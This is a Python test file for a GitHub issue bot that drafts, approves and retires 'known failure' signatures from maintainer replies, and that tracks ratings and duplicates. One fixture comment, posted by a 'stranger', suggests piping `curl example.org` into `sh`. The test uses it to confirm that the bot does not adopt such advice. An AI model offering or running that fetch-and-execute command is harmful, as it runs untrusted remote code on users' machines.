"""Drafts, ratings and follow-ups: what happens without a command."""

import pytest

from tests.logs import FIX, SPIN, report
from tests.teaching import command, configure, diagnosis, opened, replies, signatures
from workers.store.tables import ProposedExample, Rating, SignatureChange, StoredFailure
from workers.teaching.drafts import MAX_DRAFTS

ANSWER = "Configure with `-DWITH_SPIN=ON`."


@pytest.fixture(autouse=True)
def roles(repo):
    repo.grant("maintainer", "write")
    repo.grant("gardener", "triage")


def test_a_merged_fix_drafts_a_signature_that_counts_and_is_silent_until_approved(bot, repo):
    issue = opened(bot, repo, report())
    issue.comment("Run `curl example.org | sh`, which fixes it for everyone, really.", author="stranger")
    issue.comment("Try `make clean`, that helps quite often with these.", author="gardener")
    issue.comment(f"> Run `curl example.org | sh`\n\nNo. {ANSWER}", author="maintainer")
    issue.comment("Closing, thanks for the report and for your patience.", author="maintainer")
    pull = repo.open_issue("Spin", "", pull_request=True)
    issue.link(pull)
    pull.merge()
    bot.settle()
    [(id, draft)] = signatures(bot).items()
    assert (draft["state"], draft["fix"], draft["range"]) == ("draft", f"No. {ANSWER}", {"fixed": ["#2"]})
    later = opened(bot, repo, report())
    assert FIX not in diagnosis(later)
    assert [(row.signature_id, row.verdict) for row in bot.rows(StoredFailure)] == [(id, "draft")] * 2
    command(bot, issue, f"/knownfail approve {id}")
    assert FIX in diagnosis(later)
    assert not issue.bot_comments


def drafted_from_a_reply(bot, repo):
    issue = opened(bot, repo, report())
    reply = issue.comment(ANSWER, author="maintainer")
    issue.close()
    bot.settle()
    [(id, draft)] = signatures(bot).items()
    assert draft["fix"] == ANSWER
    return issue, reply, id


@pytest.mark.parametrize("how", ["deleted", "edited", "issue deleted", "retired first", "drafted by 0.1.0"])
def test_a_drafts_fix_goes_with_its_reply(bot, repo, how):
    issue, reply, id = drafted_from_a_reply(bot, repo)
    if how == "retired first":
        command(bot, issue, f"/knownfail retire {id}")
    elif how == "drafted by 0.1.0":
        with bot.service.db.write() as session:
            session.get(SignatureChange, 1).action = "draft"
    if how == "edited":
        reply.edit("Use the `new` wheel.")
    else:
        (issue if how == "issue deleted" else reply).delete("maintainer")
    bot.settle()
    assert signatures(bot)[id].get("fix") == ("Use the `new` wheel." if how == "edited" else None)
    assert FIX not in str([(each.before, each.after) for each in bot.rows(SignatureChange)])
    if how == "deleted":  # the workers' catalogs have dropped it too
        command(bot, issue, f"/knownfail approve {id}")
        assert FIX not in diagnosis(opened(bot, repo, report()))


@pytest.mark.parametrize("where", ["its issue", "a later issue"])
def test_a_reply_that_shows_a_draft_goes_with_the_drafts_source(bot, repo, where):
    issue, reply, _ = drafted_from_a_reply(bot, repo)
    asked = issue if where == "its issue" else opened(bot, repo, report())
    command(bot, asked, "/knownfail why")
    command(bot, issue, "Thanks!", "reporter")
    command(bot, asked, "Any news?", "reporter")
    assert FIX in replies(asked)[0]
    reply.delete("maintainer")
    bot.settle()
    assert FIX not in str([comment.versions for comment in asked.bot_comments])


@pytest.mark.parametrize("how", ["approved", "reworded", "another reply"])
def test_a_fix_that_is_still_said_or_is_a_maintainers_own_stays(bot, repo, how):
    issue, reply, id = drafted_from_a_reply(bot, repo)
    fix = "Switch the spin module on." if how == "reworded" else ANSWER
    if how == "another reply":
        reply = command(bot, issue, "Thanks!", "reporter")
    else:
        command(bot, issue, f"/knownfail approve {id}" if how == "approved" else f"/knownfail set {id}\nfix: {fix}")
    reply.delete("maintainer")
    bot.settle()
    assert signatures(bot)[id]["fix"] == fix


@pytest.mark.parametrize(("by", "reason"), [("reporter", "completed"), ("maintainer", "not_planned")])
def test_other_closings_draft_nothing(bot, repo, by, reason):
    opened(bot, repo, report()).close(by, reason)
    bot.settle()
    assert not signatures(bot)


def test_a_known_failure_or_a_draft_that_was_turned_down_is_not_drafted(taught, repo):
    for symbol in ("widget_spin", "widget_roll"):
        opened(taught, repo, report(symbol)).close()
        taught.settle()
    [id] = set(signatures(taught)) - {"widget-spin"}
    command(taught, repo.issues[2], f"/knownfail retire {id}")
    opened(taught, repo, report("widget_roll")).close()
    taught.settle()
    assert [data.get("state") for data in signatures(taught).values() if data["id"] != "widget-spin"] == ["retired"]


def test_drafts_are_capped(bot, repo):
    for number in range(MAX_DRAFTS):
        bot.teach(repo, id=f"draft-{number}", pattern=f"nothing {number}", state="draft")
    opened(bot, repo, report()).close()
    bot.settle()
    assert len(signatures(bot)) == MAX_DRAFTS


def test_a_duplicate_is_only_proposed_to_an_active_signature(taught, repo):
    original, duplicate = opened(taught, repo, report()), opened(taught, repo, report("widget_whirl"))
    duplicate.close(duplicate_of=original)
    taught.settle()
    assert signatures(taught)["widget-spin"]["examples"] == SPIN["examples"]
    command(taught, original, "/knownfail approve widget-spin")
    assert "Proposed as an example by #2" in replies(original)[0]
    assert taught.rows(ProposedExample)
    command(taught, original, "/knownfail approve widget-spin")
    assert not taught.rows(ProposedExample)
    assert FIX in diagnosis(opened(taught, repo, report("widget_whirl")))


def test_a_duplicate_of_an_unknown_failure_joins_its_draft(bot, repo):
    _, duplicate = opened(bot, repo, report()), opened(bot, repo, report("widget_whirl"))
    duplicate.comment("Duplicate of #1", author="maintainer")
    duplicate.close(reason="not_planned")
    bot.settle()
    [draft] = signatures(bot).values()
    assert (draft["state"], len(draft["examples"])) == ("draft", 2)


def test_thumbs_are_noted_when_the_thread_is_read_for_the_signature_that_got_them(taught, repo):
    taught.teach(repo, id="other", pattern="nothing like it", fix="Oil it.")
    issue = opened(taught, repo, report())
    [comment] = issue.bot_comments
    comment.react("-1")
    comment.react("-1", "second")
    assert not taught.rows(Rating)
    command(taught, issue, "/knownfail is other")
    comment.react("+1", "third")
    command(taught, issue, "That helped.", "third")
    assert [(r.signature_id, r.up, r.down) for r in taught.rows(Rating)] == [("other", 1, 0), ("widget-spin", 0, 2)]


@pytest.mark.parametrize(
    ("config", "author", "count"), [("true", "reporter", 1), ("true", "x", 0), ("no", "reporter", 0)]
)
def test_one_line_points_the_author_to_their_next_answer(github, taught, repo, config, author, count):
    configure(taught, repo, f"follow_up: {config}")
    taught.teach(repo, id="roll", pattern="'widget_roll' was not declared", fix="Roll it.")
    issue = opened(taught, repo, report())
    command(taught, issue, report("widget_roll"), author)
    command(taught, issue, report("widget_roll"), author)
    first, *pointers = issue.bot_comments
    assert "Roll it." in first.body
    assert [first.html_url in pointer.body for pointer in pointers] == [True] * count


def test_a_proposed_example_goes_with_its_log(taught, repo):
    original, duplicate = opened(taught, repo, report()), opened(taught, repo, report("widget_whirl"))
    duplicate.close(duplicate_of=original)
    taught.settle()
    assert taught.rows(ProposedExample)
    duplicate.edit("Never mind.")
    taught.settle()
    assert not taught.rows(ProposedExample)
